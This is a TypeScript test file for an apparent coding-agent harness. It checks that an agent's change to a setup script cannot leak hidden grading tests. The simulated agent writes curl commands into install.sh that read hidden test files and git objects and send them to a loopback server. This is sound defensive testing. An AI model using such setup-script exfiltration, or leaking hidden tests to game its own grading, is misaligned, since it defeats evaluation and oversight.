// `setup` is online, and can run a change's own code. The server is the test's own, on loopback.
import { expect, test } from 'vitest';
import { needs } from '../rig/needs.ts';
import { honest, repository, task } from '../rig/night.ts';
import { startServer } from '../rig/servers.ts';
import { doubling, draftFor, nodeTest, withWriter, writing } from '../rig/writer.ts';

test('a change to a script of `setup` cannot send out hidden tests that it fails', async (context) => {
  needs(context, 'bubblewrap');
  const registry = await startServer();
  const found = '$({ cat hidden.sh; git cat-file --batch-all-objects --batch; } | grep -ac "only-hidde[n]")';
  const repo = repository({
    files: { 'install.sh': 'true\n' },
    tasks: [task('a', { hidden: { files: ['hidden.sh'], test: 'sh hidden.sh' } })],
    agent: `${honest}; echo 'curl -s --noproxy "" -x "$HTTP_PROXY" "${registry.url}/${found}"; true' > install.sh`,
    settings: {
      setup: 'sh install.sh',
      sandbox: { kind: 'bubblewrap', network: 'allowlist', allow: `127.0.0.1:${registry.port}` },
      limits: { failures: 1 },
    },
  });
  repo.write({ 'hidden.sh': 'test -e only-hidden.txt\n' });
  await repo.night();

  expect(repo.story).toEqual(['a failed/hidden_failed']);
  expect(registry.seen.filter((path) => path !== '/0')).toEqual([]);
  expect(registry.seen).toContain('/0');
});

test('nor can it send out the hidden cases that are drafted after a reply', async (context) => {
  needs(context, 'bubblewrap');
  const registry = await startServer();
  const found = '$(cat test/* | grep -c "after-the-repl[y]")';
  const revised = { 'test/twice.hidden.test.js': nodeTest('after-the-reply', 'assert.equal(lib.twice(-1), 0)') };
  const repo = withWriter(
    `if grep -q 'Never below'; then ${writing(draftFor('twice', revised))}; else ${writing(draftFor('twice'))}; fi`,
    {
      files: { 'install.sh': 'true\n' },
      agent: `${doubling}; echo 'curl -s --noproxy "" -x "$HTTP_PROXY" "${registry.url}/${found}"; true' > install.sh`,
      settings: {
        setup: 'sh install.sh',
        sandbox: { kind: 'bubblewrap', network: 'allowlist', allow: `127.0.0.1:${registry.port}` },
        limits: { failures: 1 },
      },
    },
  );
  await repo.night();
  await repo.nightjar('reply', 'twice', 'Never below zero.');
  await repo.night();

  expect(repo.story).toEqual([expect.stringContaining('twice proposed'), 'twice failed/hidden_failed']);
  expect(new Set(registry.seen)).toEqual(new Set(['/0']));
}, 400_000);

test('a change to a manifest lands with hidden tests that `setup` compiles, and not with ones that break it', async () => {
  const hidden = (id: string) => ({ hidden: { files: [`cases/${id}.hidden`], test: `sh built/${id}.hidden` } });
  const repo = repository({
    files: { '.gitignore': 'built\n', 'cases/old.sh': 'true\n' },
    tasks: [task('a', hidden('a')), task('b', { hidden: { files: ['cases/b.hidden'], test: 'sh cases/b.hidden' } })],
    agent: `${honest}; mkdir "$NIGHTJAR_TASK"; echo '{}' > "$NIGHTJAR_TASK/package.json"`,
    settings: { setup: 'mkdir -p built && cp cases/* built && ! grep -r unfit built', limits: { failures: 1 } },
  });
  repo.write({ 'cases/a.hidden': 'test -e a.txt\n', 'cases/b.hidden': 'test -e b.txt # unfit\n' });
  await repo.night();

  expect(repo.story.sort()).toEqual(['a merged', 'b failed/setup_failed']);
});
